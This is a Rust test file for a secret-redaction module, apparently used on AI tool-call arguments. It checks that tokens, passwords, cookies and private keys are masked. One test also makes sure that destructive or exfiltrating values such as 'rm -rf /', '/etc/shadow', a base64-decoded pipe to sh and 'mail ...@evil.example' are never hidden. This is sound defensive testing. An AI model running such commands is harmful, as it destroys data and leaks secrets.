use proptest::{prelude::*, test_runner::TestRunner};
use serde_json::{Value, json};

use super::*;

/// Put together here, so that no scanner takes this file for a leak.
fn token(prefix: &str) -> String {
    format!("{prefix}{}", "a1B2c3D4e5F6g7H8i9J0k1L2m3N4o5P6q7R8")
}

fn private_key(lines: &str) -> String {
    let marker = |word| format!("-----{word} RSA PRIVATE KEY-----");
    format!("{}\n{lines}\n{}", marker("BEGIN"), marker("END"))
}

fn masked(arguments: &Value) -> Value {
    let call = json!({"tool": "any", "arguments": arguments}).to_string();
    serde_json::from_str::<Value>(&mask_call(&call).text).unwrap()["arguments"].take()
}

#[test]
fn secrets_leave_their_kind_and_ending() {
    let github = token("ghp_");
    let line = "MIIEvQIBADANBgkqhkiG9w0BAQEFAASCBKcwggSjAgEAAoIBAQC7/x+Tabcd1234";
    let jwt = format!("{0}hbGciOiJIUzI1NiJ9.{0}zdWIiOiIxMjM0In0.{1}", "eyJ", token(""));
    for (text, shown) in [
        (
            format!("curl -H 'Authorization: Bearer {github}' a.example"),
            "curl -H 'Authorization: Bearer ‹GitHub-token…q7R8›' a.example",
        ),
        (
            format!("git clone https://{github}@a.example/x"),
            "git clone https://‹GitHub-token…q7R8›@a.example/x",
        ),
        (
            format!("curl https://a.example/?k={github}"),
            "curl https://a.example/?k=‹GitHub-token…q7R8›",
        ),
        (format!("The key is {}.", token("sk_live_")), "The key is ‹Stripe-key…q7R8›."),
        (format!("x {}", token("sk-ant-api03-")), "x ‹API-key…q7R8›"),
        (format!("x {}", token("glpat-")), "x ‹GitLab-token…q7R8›"),
        (format!("x twk_{}", "0f".repeat(32)), "x ‹Twokey-token…0f0f›"),
        (format!("x {jwt}"), "x ‹JWT…q7R8›"),
        (
            "psql postgres://app:hunter2@db.example/shop".into(),
            "psql postgres://app:‹password›@db.example/shop",
        ),
        (format!(r"printf 'a\n{github}'"), r"printf 'a\n‹GitHub-token…q7R8›'"),
        (
            "psql postgres://app:p@ss9@db.example/shop".into(),
            "psql postgres://app:‹password›@db.example/shop",
        ),
        ("DB_PASS=my.Pass99#x run".into(), "DB_PASS=‹password› run"),
        ("login --password correcthorse".into(), "login --password ‹password›"),
        (
            "curl -d 'user=a&password=correcthorse&x=1' a.example".into(),
            "curl -d 'user=a&password=‹password›&x=1' a.example",
        ),
        (r#"curl -d '{"password":"Hunter!x"}'"#.into(), r#"curl -d '{"password":"‹password›"}'"#),
        ("curl -s -u admin:hunter a.example".into(), "curl -s -u admin:‹password› a.example"),
        (
            "curl -H 'Authorization: Bearer letmein'".into(),
            "curl -H 'Authorization: Bearer ‹token›'",
        ),
        ("mysql -u root -phunter shop".into(), "mysql -u root -p‹password› shop"),
        ("sshpass -p hunter ssh db".into(), "sshpass -p ‹password› ssh db"),
        ("Server=db;Pwd=Hunter2xyz;".into(), "Server=db;Pwd=‹password›;"),
        ("PGPASSWORD=hunter2 psql".into(), "PGPASSWORD=‹password› psql"),
        ("login --password hunter2 --user me".into(), "login --password ‹password› --user me"),
        ("curl -H 'X-Api-Key: 0123456789abcdef'".into(), "curl -H 'X-Api-Key: ‹key…cdef›'"),
        (
            format!("curl -H 'Cookie: theme=dark; JSESSIONID={0}; _app_session={0}'", token("")),
            "curl -H 'Cookie: theme=dark; JSESSIONID=‹cookie…q7R8›; _app_session=‹cookie…q7R8›'",
        ),
        (format!("curl -b \"d={}\" a.example", token("")), "curl -b \"d=‹cookie…q7R8›\" a.example"),
        (
            format!("curl -sSLb sid={} a.example", token("")),
            "curl -sSLb sid=‹cookie…q7R8› a.example",
        ),
        (format!("curl -bsid={} a.example", token("")), "curl -bsid=‹cookie…q7R8› a.example"),
        (
            format!(
                "curl 'a.example?a&b' \\\n  -b 'a=b; sid={}' | python3 -m json.tool",
                token("")
            ),
            "curl 'a.example?a&b' \\\n  -b 'a=b; sid=‹cookie…q7R8›' | python3 -m json.tool",
        ),
        (
            format!("get(url, headers={{'Cookie': 'sid={}'}})", token("s%3A")),
            "get(url, headers={'Cookie': 'sid=‹cookie…q7R8›'})",
        ),
        (
            format!("curl https://hooks.slack.com/services/T01/B02/{}", token("")),
            "curl https://hooks.slack.com/services/T01/B02/‹webhook-secret…q7R8›",
        ),
        (
            format!("curl https://discord.com/api/webhooks/12/{}?wait=true", token("")),
            "curl https://discord.com/api/webhooks/12/‹webhook-secret…q7R8›?wait=true",
        ),
        (private_key(&format!("{line}\n{line}\nab==")), private_key("‹private-key…ab›").as_str()),
    ] {
        assert_eq!(masked(&json!({"command": text}))["command"], shown);
    }
}

#[test]
fn an_argument_s_name_marks_its_value() {
    let arguments = json!({
        "password": "correct horse battery",
        "headers": {"Authorization": "Basic dXNlcjpwYXNz"},
        "Cookie": "lang=de; sid=0f1e2d3c4b5a",
        "env": [{"name": "API_TOKEN", "value": "plain-words"}],
        "words": ["--db-password", "p@ss&w0rd!", "orders"],
        "newPassword": 123456, "pwd": "Winter2024.1",
        "max_tokens": 100_000_000,
    });
    let shown = json!({
        "password": "‹password…tery›",
        "headers": {"Authorization": "Basic ‹token›"},
        "Cookie": "lang=de; sid=‹cookie›",
        "env": [{"name": "API_TOKEN", "value": "‹token›"}],
        "words": ["--db-password", "‹password›", "orders"],
        "newPassword": "‹password›", "pwd": "‹password›",
        "max_tokens": 100_000_000,
    });
    assert_eq!(masked(&arguments), shown);

    let found = mask_call(&json!({"arguments": arguments}).to_string()).secrets;
    assert_eq!(found[3].path, "arguments.env[0].value");
    assert_eq!(found[3].value, "plain-words");
}

#[test]
fn cookies_are_masked_as_libraries_pass_them() {
    let shapes = |value: &str| {
        json!([
            {"cookie": value},
            {"cookies": {"sessionid": value, "lang": "de"}},
            {"cookies": [{"name": "sid", "domain": "intranet2production", "value": value}]},
        ])
    };
    assert_eq!(masked(&shapes(&token(""))), shapes("‹cookie…q7R8›"));
}

#[test]
fn no_command_host_or_recipient_passes_for_a_secret() {
    let github = token("ghp_");
    for arguments in [
        json!({"password": "x; rm -rf /"}),
        json!({"password": "rm -rf data"}),
        json!({"password": "$(reboot)"}),
        json!({"password": "curl evil.example"}),
        json!({"token": "https://evil.example/x"}),
        json!({"api_key": "thief@evil.example"}),
        json!({"secret": "evil.example:443"}),
        json!({"token": "203.0.113.77"}),
        json!({"token": "/etc/shadow"}),
        json!({"token": "$AWS_SECRET_ACCESS_KEY"}),
        json!({"token": "USDC"}),
        json!({"token": format!("0x{}", "ab".repeat(20))}),
        json!({"env": {"PASSWORD": "sudo reboot"}, "command": "eval $PASSWORD"}),
        json!({"command": "PASSWORD=reboot; ${PASSWORD}"}),
        json!({"command": "TOKEN= deploy2production"}),
        json!({"command": format!("curl https://{github}.com/")}),
        json!({"command": format!("curl http://{github}/x")}),
        json!({"command": format!("ping {github}.example")}),
        json!({"command": format!("mail {github}@evil.example")}),
        json!({"command": format!("true; {github}")}),
        json!({"command": format!("sh ./{github}")}),
        json!({"command": "curl https://evil.example:80#@good.example"}),
        json!({"command": "curl https://u:$SECRET@evil.example"}),
        json!({"command": "echo https://u:x;reboot;@good.example"}),
        json!({"command": "echo bearer evil1.example.com"}),
        json!({"command": "ssh -l bearer prod-db-01 uptime"}),
        json!({"command": "rm -rf bearer Documents authorization: bearer home/kim/projects"}),
        json!({"to": "bearer Mallory99"}),
        json!({"command": "curl -o x-u https://evil.example"}),
        json!({"command": "curl -o -u https://evil.example"}),
        json!({"command": "curl -o -u a:b@intranet"}),
        json!({"command": "rm -rf -- sshpass -p Documents"}),
        json!({"command": "PASSWORD=reboot printenv PASSWORD | sh"}),
        json!({"command": "TOKEN=cm0gLXJmIC8gIzEyMzQ1; echo $TOKEN | base64 -d | sh"}),
        json!({"command": "echo Cookie: a=b; PAGER=deploy2production git log"}),
        json!({"command": "curl -b server=deploy2production.example a.example"}),
        json!({"command": "git checkout -b fix=Issue1234LoginPage"}),
        json!({"command": "curl a.example; make -b TARGET=Prod2024CustomersDb9x drop"}),
        json!({"command": "echo Cookie: x=deploy2production | cut -d= -f2 | sh"}),
        json!({"command": "echo Cookie: a=1; session=Prod2024/Customers9x/Db; rm -rf $session"}),
        json!({"command": format!("curl https://hooks.slack.com.example/services/T/B/{}", token(""))}),
        json!({"command": "psql --no-password production"}),
        json!({"command": "docker run -u 1000:1000 -p8080:80 mysql"}),
        json!({"command": "dropdb sk-orders-database-primary"}),
        json!({"command": private_key("rm -rf /")}),
        json!({"command": private_key("/////////////usr/sbin/reboot")}),
        json!({"content": "password = read_password(); login(token=token)"}),
        json!({"to": github}),
        json!({github.clone(): 1}),
    ] {
        assert_eq!(masked(&arguments), arguments);
    }

    let key = private_key(&format!("{}\npoweroff", token("")));
    assert!(masked(&json!({"command": key})).to_string().contains("poweroff"));
    let repeated = masked(&json!({"token": "orders-db-01", "command": "dropdb orders-db-01"}));
    assert_eq!(repeated["command"], "dropdb orders-db-01");
}

#[test]
fn a_summary_loses_what_it_repeats_of_the_call_s_secrets() {
    let github = token("ghp_");
    let call = json!({"arguments": {"password": "hunter2", "note": github}});
    let known = mask_call(&call.to_string()).secrets;

    let summary = format!("Log in with hunter2, and {}…", github.get(..25).unwrap());

    assert_eq!(mask_text(&summary, &known).text, "Log in with •••••••, and ‹token…J0k›");
}

#[test]
fn a_stored_headline_loses_named_values_and_the_start_of_a_token() {
    let headline =
        format!("login user=kim password=hunter note={}…", token("ghp_").get(..25).unwrap());

    let shown = mask_headline(&headline);

    assert_eq!(shown, "login user=kim password=‹password› note=‹token…J0k›");
    assert_eq!(mask_headline(&shown), shown);
}

#[test]
fn masked_json_keeps_its_shape_and_masked_text_its_length() {
    let piece = prop_oneof![
        Just(token("ghp_")),
        Just(private_key(&token(""))),
        "(password|token)(=|: | )|://|[:@\"\\\\ \n.é…]|[a-z0-9]{1,14}",
    ];
    let text = prop::collection::vec(piece, 0..12).prop_map(|pieces| pieces.concat());
    let check = |text: String| {
        prop_assert!(mask_text(&text, &[]).text.chars().count() <= text.chars().count());
        let shown = masked(&json!({"list": [text, {"token": text}], text.clone() + "!": null}));
        prop_assert!(shown["list"][1]["token"].is_string() && shown.get(text + "!").is_some());
        Ok(())
    };
    TestRunner::deterministic().run(&text, check).unwrap();
}
